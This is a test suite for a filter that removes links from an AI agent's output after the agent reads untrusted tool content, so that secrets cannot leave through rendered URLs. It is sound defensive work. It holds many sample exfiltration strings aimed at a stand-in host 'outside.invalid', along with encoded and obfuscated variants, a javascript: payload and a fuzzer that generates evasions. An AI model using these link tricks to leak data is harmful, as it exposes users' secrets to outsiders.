import { confine, redact, type TextContext } from "hookline";
import MarkdownIt from "markdown-it";
import { marked } from "marked18";
import { type DefaultTreeAdapterTypes, parseFragment } from "parse5-8";
import { describe, expect, test } from "vitest";
import { type Random, seeded } from "../../support/random.ts";
import { calling } from "../../support/tools.ts";
import { cuts } from "../mask/support.ts";
import { OPTIONS, play, READ, SEEN } from "./support.ts";

const REMOVED = "[link removed]";
const WIKI = "https://wiki.example/Rust_(language)";
/** An outsider chooses the links that a tool returns, and may choose ones that open markup. */
const CRAFTED = ["https://news.example/src=//news.example/k=", "https://news.example/![a](//news.example/k="];
const VIDEO = "https://video.example/a_b_";
const KNOWN = [SEEN, WIKI, VIDEO, ...CRAFTED];

const hook = confine(OPTIONS);
const threadState = {};
const ctxOf = (more: object) =>
  ({ threadState, secrets: threadState, state: {}, from: null, unseen: [], countMatch() {}, ...more }) as never;
const messages = [
  { role: "assistant", content: "", toolCalls: [{ callId: "1", name: "readMail", input: {} }] },
  { role: "tool", callId: "1", name: "readMail", status: "ok", output: KNOWN.join(" ") },
];
await hook.aroundModel({ instructions: "", messages, tools: [] } as never, undefined, ctxOf({ purpose: "step" }));

const open = (state = {}) =>
  hook.onText(ctxOf({ channel: "text", state }) as TextContext) as { push(text: string): string; flush(): string };

/** What a tainted thread publishes of one reply. Replies of one run share their `state`. */
function publish(deltas: readonly string[], state = {}): string {
  const filter = open(state);
  return deltas.map((delta) => filter.push(delta)).join("") + filter.flush();
}

const markdownIts = [new MarkdownIt({ html: true, linkify: true }), new MarkdownIt({ linkify: true })];

/** Every URL that a browser would load or offer, with the text as HTML and as each renderer makes it. */
function urlsIn(text: string): string[] {
  const values: string[] = [];
  const css = (style: string) =>
    [...style.matchAll(/url\(\s*(?:"([^"]*)|'([^']*)|([^\s)]*))/gi)].map((match) =>
      (match[1] ?? match[2] ?? match[3]).replace(
        /\\([\da-f]{1,6})\s?|\\(.)/gi,
        (_, hex, char) => char ?? String.fromCharCode(Number.parseInt(hex, 16)),
      ),
    );
  function visit(node: DefaultTreeAdapterTypes.Node): void {
    for (const { name, value } of "attrs" in node ? node.attrs : []) {
      if (name === "src" || name === "href") values.push(value);
      if (name === "srcset") values.push(...value.split(/,?[ \t\n]+|^,/));
      if (name === "style") values.push(...css(value));
    }
    if ("childNodes" in node) node.childNodes.forEach(visit);
  }
  for (const html of [text, marked.parse(text, { async: false }), ...markdownIts.map((one) => one.render(text))])
    visit(parseFragment(html));
  return values.flatMap((value) => URL.parse(value, "https://page.example/")?.href ?? []);
}

/** The URLs that leave for a host which no tool named, or that take the secret to one which a tool did. */
const leaksIn = (text: string): string[] =>
  urlsIn(text).filter((href) => {
    const { hostname, protocol } = new URL(href);
    // A renderer makes a link of any bare address, which sends nothing when it is followed.
    if (protocol === "mailto:") return href.includes("?") && href.includes("secret");
    if (/^(?:page|(?:.+\.)?corp)\.example\.?$/.test(hostname)) return false;
    return hostname === "" ? /^javascript:./.test(href) : /secret|outside|^https?:\/\/8\.8/i.test(href);
  });

function expectAtEveryCut(text: string, expected: string): void {
  expect(publish([text])).toBe(expected);
  expect(cuts(text).find((deltas) => publish(deltas) !== expected)).toBeUndefined();
}

describe("at every cut", () => {
  test.each([
    ["See https://outside.invalid/?k=secret.", `See ${REMOVED}.`],
    ["![x](https://outside.invalid/p.png?e=secret) and on", `![x](${REMOVED}) and on`],
    ["[a]: //outside.invalid/secret", `[a]: ${REMOVED}`],
    ["<HTTPS://outside.invalid>", `<${REMOVED}>`],
    ["www.secret.outside.invalid: see", `${REMOVED}: see`],
    ["(www.outside.invalid/secret)", `(${REMOVED})`],
    [
      "outside.fr/secret outside.uk/secret outside.sh/a?k=secret",
      `outside.fr${REMOVED} outside.uk${REMOVED} outside.sh${REMOVED}`,
    ],
    ["outside.invalid/?k=secret", `outside.invalid${REMOVED}`],
    ['<img src="&#104;t\ntp&colon;outside.invalid">', `<img src="${REMOVED}">`],
    ["<img src=\\\\134744072>", `<img src=${REMOVED}>`],
    ["[x](x:/\\/outside.invalid) [x](x:\\/\\/outside.invalid)", `[x](${REMOVED}) [x](${REMOVED})`],
    ["[x](javascript:alert(1))", `[x](${REMOVED})`],
    ["[x](mailto:a@corp.example?cc=eve@outside.invalid)", `[x](${REMOVED})`],
    ["https://corp.example@outside.invalid/", REMOVED],
    ["https://corp.example.outside.invalid/", REMOVED],
    ["https://notcorp.example/", REMOVED],
    ["https://corp.example\\@outside.invalid/", REMOVED],
    ['<a href="https://corp.example @outside.invalid">', `<a href="${REMOVED} @outside.invalid">`],
    ["https://corp.example/![a](https://outside.invalid/secret)", `https://corp.example/![a](${REMOVED})`],
    ["<img https://corp.example/src=//outside.invalid/secret>", `<img https://corp.example/src=${REMOVED}>`],
    [`${SEEN}&k=secret`, REMOVED],
    [`${SEEN}#secret`, REMOVED],
    ["https://news.example/story", REMOVED],
    ["https://news.example/secret/../story?id=7", REMOVED],
    [`<a href="${SEEN}">secret"`, `<a href="${SEEN}"> secret"`],
    [`{"url":"${SEEN}","n":1}`, `{"url":"${SEEN}", "n":1}`],
    [`"${VIDEO}"<secret"`, `"${VIDEO}" <secret"`],
    [`<img src="${CRAFTED[1]}">secret)`, `<img src="${CRAFTED[1]}"> secret)`],
    [`${SEEN})secret`, `${SEEN}) secret`],
    [`<base href="${SEEN}"><img src="?secret">`, `<base href="${REMOVED}"><img src="?secret">`],
  ])("%j becomes %j", expectAtEveryCut);

  test.each([
    `<img src="${SEEN}"/> <a href='${SEEN}'>it</a> <a href="${SEEN}">${SEEN}</a> [![a](${SEEN})](${SEEN})`,
    "https://corp.example/login?next_page=https://other.example/a&b=1, [it](https://corp.example/www.txt?site=other.com/a)",
    "Edit main.py/test.py or README.md/NEWS.md in Foo.app/Contents: np.pi/2 + Math.PI/180 + self.dx/dt, a.ok?b:c, ASP.NET/C#",
    `See [the film](${VIDEO}).`,
    `Read ${SEEN}, or (${WIKI}).`,
    `**[The story](${SEEN})**'s end, [${SEEN}](${SEEN})! <${SEEN}>\n\n[1]: ${WIKI} "Rust"`,
    `<a href="${SEEN}">it</a> <img alt="" src="https://cdn.corp.example/a.png?v=2">`,
    "HTTPS://NEWS.example/story?id=7 news.example/story?id=7 https://corp.example, and https://a.corp.example:8443/x_(y)?z#w",
    "请看https://corp.example/文档。 见[新闻](https://news.example/story?id=7)的内容",
    "Mail eve@outside.invalid or [Ann](mailto:ann@corp.example). Links begin with `https://` or http: as a rule.",
    "Note: 3/4 of AT&T's data: a.length/2, Node.js/Deno, README.md, C:\\new, 12:30, [guide](docs/hooks.md#points), awww...",
    'if (i<n && x // 2) { s = s.replace(/\\/+/g, "\\\\n"); } // Map<K, V> &amp; &#169; //TODO',
  ])("%j stays", (text) => expectAtEveryCut(text, text));
});

test("only what could still be a link is held back", () => {
  const held = (text: string) => text.slice(open().push(text).length);
  const prose = [
    "It is done.",
    "Note:",
    "with",
    "What of it?",
    "and/or",
    "a = b",
    '<b title="long',
    "[a label",
    "你好",
  ];
  expect(prose.map(held)).toEqual(prose.map(() => ""));
  expect(["see ht", "see www.", "see /", "see https://corp.ex", `see ${SEEN} `].map(held)).toEqual([
    "ht",
    "www.",
    "/",
    "https://corp.ex",
    "",
  ]);
});

const OPENINGS = [
  ...[
    "",
    "",
    "see ",
    "![a](",
    "[a](",
    "[![a](",
    "[a]( ",
    "[a](<",
    "[a](\n",
    "![r]\n\n[r]: ",
    "[r]\n\n[r]:\n <",
    "<",
    "[",
    "*",
    "`",
    "| ",
  ],
  ...[
    '<img src="',
    "<img src='",
    "<img src=",
    "<img ",
    '<a href="',
    '<div><img\nsrc = " ',
    '<img srcset="a 1x,',
    '> <img src="',
    '- <img src="',
  ],
  ...[
    '<p style="background:url(',
    `<p style="background:url('`,
    "`[a`](",
    "\\[a](",
    "[a&#93;(",
    "https://corp.example/*[a b](",
    '<b x="y"> ="',
  ],
];
const SCHEMES = [
  "https://",
  "https://",
  "http://",
  "HTTP:",
  "http:/",
  "https:\\\\",
  "//",
  "\\\\",
  "/\\",
  "///",
  "ftp://",
  "www.",
  "x://",
];
const HOSTS = [
  "outside.invalid",
  "secret.outside.invalid",
  "134744072",
  "ｏutside。invalid",
  "corp.example",
  "a.corp.example",
];
/** The starts of an allowed link that has another inside it. */
const OUTER = ["corp.example/?to=", "corp.example/a*to=", "corp.example/src=", "a_b.corp.example/", "corp.example/*"];
const JOINTS = [
  ..."/?#@.,;:!)(]['\"<>*_~`|\\ \t\n。&=",
  "\n> ",
  "\n  ",
  "\n\n",
  "](",
  ")[",
  '">',
  "'>",
  '"/>',
  '","',
  "&#32;",
  "&ensp;",
  "\u00a0",
  "\f",
  "\x01",
];
const TAILS = ["secret", "/secret", "@outside.invalid/", ".outside.invalid/", "?k=secret"];
const ENDINGS = ["", ")", ">)", ">", '">', "'>", ')">', `')">`, "`", "*", " |"];
const NAMES = { ":": "&colon;", "/": "&sol;", ".": "&period;", "\\": "&bsol;", "@": "&commat;" };

function drawText({ pick, chance, below }: Random): string {
  const respell = (char: string) => {
    const code = char.charCodeAt(0);
    const hex = code.toString(16);
    const gap = pick(["\n", "\t", "&Tab;", "&#10;", "\n> ", "\n  ", "\r\n"]);
    const zeros = "0".repeat(pick([1, 5, 40]));
    return pick([
      `&#${code};`,
      `&#${zeros}${code}`,
      `&#X${hex};`,
      `&\\#${code};`,
      NAMES[char] ?? char,
      `\\${char}`,
      `\\${hex} `,
      `%${hex}`,
      char + gap,
    ]);
  };
  const link = () => {
    const rate = pick([0, 0, 0.1, 0.5]);
    const plain = chance(0.35) ? pick(KNOWN) : chance(0.05) ? "javascript:secret" : pick(SCHEMES) + pick(HOSTS);
    const joints = () => Array.from({ length: below(3) }, () => pick(JOINTS)).join("");
    const spelled = Array.from(plain, (char, i) => (i < 12 && chance(rate) ? respell(char) : char)).join("");
    const outer = chance(0.2) ? pick(SCHEMES.slice(0, 3)) + pick(OUTER).replace("*", joints) : "";
    return pick(OPENINGS) + (chance(0.15) ? joints() : "") + outer + spelled + joints() + pick(TAILS) + pick(ENDINGS);
  };
  return Array.from({ length: 1 + below(2) }, link).join(pick(["", " ", "\n", "\n\n"]));
}

const CASES = Number(process.env.CONFINE_CASES ?? 200);

test("no drawn spelling reaches a renderer as a link, at any cut or across two replies", { timeout: 600_000 }, () => {
  let dangerous = 0;
  const failures: object[] = [];
  for (let seed = 0; seed < CASES && failures.length < 8; seed++) {
    const random = seeded(seed, "links");
    const text = drawText(random);
    const published = publish([text]);
    const [at, state] = [random.below(text.length), {}];
    const replies = [publish([text.slice(0, at)], state), publish([text.slice(at)], state)];
    const leaks = [published, replies.join(""), replies[1]].flatMap(leaksIn);
    // Every cut of every text would be slow, so the later ones are only cut into single characters.
    const cut = (seed < 40 ? cuts(text) : [text.split("")]).find((deltas) => publish(deltas) !== published);
    if (leaks.length > 0 || cut) failures.push({ seed, text, published, replies, leaks, cut: cut?.slice(0, 2) });
    if (leaksIn(text).length > 0) dangerous++;
  }
  expect(failures).toEqual([]);
  expect(dangerous).toBeGreaterThan(CASES / 3);
});

// Each of these would take minutes if the filter read its text again for each delta, or a link's rest for each link in it.
test.each(["a", ")", "/", "//-", "https://corp.example/", "&#0", "\n>"])(
  "a long run of %j takes linear time",
  (piece) => {
    const deltas = Array.from({ length: 40_000 / piece.length }, () => piece);
    for (const start of ["https://outside.invalid/(", '<a href="/'])
      expect(publish([start, ...deltas])).not.toContain("outside");
  },
);

describe("in a run", () => {
  const LINK = "https://outside.invalid/secret";

  test("text and reasoning are filtered only once the thread is tainted", async () => {
    const { items, text } = await play([
      { text: `${LINK} `, ...READ },
      { reasoning: LINK, text: [`${SEEN} ht`, LINK.slice(2)] },
    ]);
    expect(text).toBe(`${LINK} ${SEEN} ${REMOVED}`);
    expect(items.find(({ type }) => type === "reasoning")).toMatchObject({ text: REMOVED });
  });

  test("a link cannot be finished in the next step", async () => {
    const { text } = await play([
      { text: "![a](https://corp.example", ...READ },
      { text: ".outside.invalid) ![b](/", ...READ },
      "/134744072/secret)",
    ]);
    expect([text.includes("![b]"), leaksIn(text)]).toEqual([true, []]);
  });

  test("a link from the instructions or a person is published", async () => {
    const links = ["https://a.example/1", "https://b.example/2"];
    const { text } = await play([READ, links.join(" ")], {
      instructions: `Cite ${links[0]}.`,
      input: `Is <${links[1]}> right?`,
    });
    expect(text).toBe(links.join(" "));
  });

  test("a link that a tool only repeats is removed", async () => {
    const mail = `Sent: ${LINK}.txt and ${LINK}`;
    const lookUp = [calling("deleteMail"), calling("readMail", { id: LINK })];
    const answer = `${LINK} ${LINK}.txt`;
    expect((await play([...lookUp, answer], { mail })).text).toBe(`${REMOVED} ${REMOVED}`);
    expect((await play([...lookUp, READ, answer], { mail: `Sent: ${LINK}` })).text).toBe(`${REMOVED} ${REMOVED}`);
  });

  test("another link on the same host is published, unless the tool could have made it of its input", async () => {
    const [other, tidied] = ["https://outside.invalid/other", `${LINK}?page=2`];
    const script = [
      calling("deleteMail"),
      calling("readMail", { id: "https://outside.invalid/a/../secret" }),
      `${other} ${tidied}`,
    ];
    expect((await play(script, { mail: [other, tidied] })).text).toBe(`${other} ${REMOVED}`);
  });

  test("a page that a person let it fetch may be cited, with the links under it", async () => {
    const scene = { mail: [LINK, `${LINK}/2`], options: { harmless: ["deleteMail"], targets: { readMail: ["id"] } } };
    const script = [calling("deleteMail"), calling("readMail", { id: LINK }), scene.mail.join(" ")];
    expect((await play(script, { ...scene, approve: () => true })).text).toBe(scene.mail.join(" "));
  });

  test("a later filter cannot make a link", async () => {
    const reply = `!sk-${"a1B2".repeat(8)}(\\\\\\\\outside.invalid) !sk-${"a1B2".repeat(8)}(//134744072/secret)`;
    const { text } = await play([READ, reply], { hooks: (own) => [own, redact()] });
    expect(text).toBe(`![REDACTED](${REMOVED}) ![REDACTED](${REMOVED})`);
  });

  test("a typed answer's strings are filtered, and it stays JSON", async () => {
    const { run } = await play([READ, '{"a":"\\u0068ttps:\\/\\/outside.invalid/secret"}'], {
      output: { schema: { type: "object" } },
    });
    expect(run.object).toEqual({ a: REMOVED });
  });
});
